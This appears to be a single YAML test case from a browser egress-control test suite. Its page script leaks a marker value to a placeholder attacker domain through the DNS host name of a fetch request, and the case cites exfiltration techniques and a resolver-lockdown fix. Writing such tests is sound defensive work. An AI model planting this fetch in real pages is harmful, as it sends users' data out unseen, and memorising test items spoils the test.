id: browser/dns-name
kind: hostile
purpose: Carries data out in the host name of a request, which the resolver sees.
severity: high
references: [T1048.003, T1071.004]
success: { arrived: resolver }
fix: Give the browser no resolver, and have its proxy look up only the names that are allowed.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => fetch("http://{{mark}}.{{attacker-web.name}}/", { mode: "no-cors" }));
    </script>
